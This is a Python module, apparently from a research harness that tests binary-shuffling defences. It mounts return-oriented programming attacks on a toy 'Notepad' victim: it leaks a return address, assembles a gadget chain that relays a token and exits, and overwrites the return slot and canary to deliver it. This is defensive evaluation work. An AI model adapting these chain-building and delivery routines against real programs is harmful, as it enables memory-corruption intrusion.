"""What the attacks that chain gadgets share: the chain's calls, its delivery and its listing."""

from collections.abc import Callable, Iterable

from rewritelab.attacks.anatomy import Image
from rewritelab.attacks.canary import Canary
from rewritelab.attacks.chain import Call, Chain, NoLoaders, find_chain
from rewritelab.attacks.flow import Flow, Starts, explore
from rewritelab.attacks.model import TOKEN_SIZE, AttackBroken, Attacker
from rewritelab.attacks.survey import WORD, Layout
from rewritelab.attacks.symbolic import Machine, Stack
from rewritelab.attacks.victims.notepad import Notepad
from rewritelab.attacks.walk import Code, walk
from rewritelab.isa.effects import Instruction

_PROLOGUE_STEPS = 400


def flow_of(code: Code, image: Image) -> Flow:
    """All the code of the attacker's own copy."""
    return explore(code, (function.place.start for function in image.functions))


def in_bodies(image: Image) -> Callable[[int], bool]:
    """Trampolines and the runtime stay in place, so gadgets from there would test no shuffling."""
    return lambda address: not image.is_scaffolding(address)


def relay_chain(
    attacker: Attacker,
    code: Code,
    starts: Starts,
    memory: range,
    restored: tuple[tuple[str, int], ...] = (),
    secrets: tuple[tuple[int, int], ...] = (),
    canary: Canary | None = None,
) -> Chain:
    """`memory` is the attacker's to fill: its start takes the token, the rest any fake frames."""
    source, sink = attacker.relay
    calls = (
        Call("read", (source, memory.start, TOKEN_SIZE), TOKEN_SIZE),
        Call("write", (sink, memory.start, TOKEN_SIZE), TOKEN_SIZE),
        Call("exit_group", (), None),
    )
    filler = canary.value if canary else 0
    try:
        return find_chain(code, calls, memory[TOKEN_SIZE:], starts, restored, secrets, filler)
    except NoLoaders:
        # Returns take their address from elsewhere. The target shows what becomes of a changed one.
        return Chain(starts.loaders[0], b"", b"", ())


def report_chain(attacker: Attacker, step: str, chain: Chain, image: Image) -> None:
    lines = []
    for n, gadget in enumerate(chain.gadgets, 1):
        lines += [f"gadget {n}: {gadget.purpose}", *listing(gadget.instructions, image, "  ")]
    source, sink = attacker.relay
    detail = f"{len(chain.gadgets)} gadgets read from descriptor {source}, write to {sink} and exit"
    if not chain.gadgets:
        detail = "no epilogue returns to an address on the stack, so it can only try a single one"
    attacker.did(step, detail, tuple(lines))


def first_instructions(image: Image, start: int, count: int) -> list[Instruction]:
    """As they would run from `start`, or up to a system call or a library's function."""

    def enough(machine: Machine, address: int) -> bool:
        return len(machine.trace) == count or image.is_library_stub(address)

    code = Code(image.elf, image.base)
    blank = Machine({code.isa.stack_pointer: Stack(0)}, range(0))
    for stop in walk(code, blank, start, guesses=4 * count, steps=count**2, until=enough):
        return stop.machine.trace
    return []


def listing(instructions: Iterable[Instruction], image: Image, indent: str = "") -> tuple[str, ...]:
    return tuple(f"{indent}{image.describe(i.address):<18} {i}" for i in instructions)


def leak_return_address(attacker: Attacker, target: Notepad, layout: Layout) -> Layout:
    """The target's own layout, wherever it was loaded."""
    with attacker.attempting("leak a pointer"):
        (pointer,) = WORD.unpack(target.read(layout.return_slot, WORD.size))
    live = layout.given(pointer)
    attacker.did("leak a pointer", f"the return address is {pointer:#x}, {live.describe(pointer)}")
    return live


def deliver(
    attacker: Attacker,
    target: Notepad,
    chain: Chain,
    layout: Layout,
    gap: int,
    canary: Canary | None = None,
) -> None:
    """Writes the chain from within `edit`, and lets edit_note return into it."""
    stack = layout.return_slot + gap
    with attacker.attempting("deliver the chain"):
        target.write(TOKEN_SIZE, chain.scratch)
        target.write(stack - len(chain.frame), chain.frame + chain.stack)
        if canary:
            target.write(canary.slot, WORD.pack(canary.value))
        target.write(layout.return_slot, WORD.pack(chain.entry))
    attacker.did(
        "deliver the chain",
        f"the first gadget's address at offset {layout.return_slot}, "
        f"and {len(chain.stack)} bytes of stack at offset {stack}",
    )

    attacker.did("return", "`save` makes edit_note return")
    target.save()
    target.quit()


def return_gap(code: Code, image: Image, function: str) -> int:
    """How far above its return address a function leaves the stack pointer."""
    link = code.isa.link_register
    if link is None:
        return WORD.size
    mark = 1 << 63
    entry = Machine({code.isa.stack_pointer: Stack(0), link: mark}, scratch=range(0))
    start, steps = image.address(function), _PROLOGUE_STEPS

    def has_called(machine: Machine, address: int) -> bool:
        # Inserted code may save the link register for a moment. What it has popped does not count.
        if isinstance(top := machine.registers[code.isa.stack_pointer], Stack):
            for at in [at for at in machine.stored if isinstance(at, Stack) and at < top]:
                del machine.stored[at]
        reached = image.function_at(address)
        return reached.name != function if reached else image.is_library_stub(address)

    # By the time that it calls another, the function has put the link register in its frame.
    for stop in walk(code, entry, start, guesses=steps, steps=steps, until=has_called):
        stores = stop.machine.stored.values()
        spills = [at.offset for at, _, value in stores if value == mark and isinstance(at, Stack)]
        if spills:
            return -max(spills)
    raise AttackBroken(f"could not tell where {function} keeps its return address")
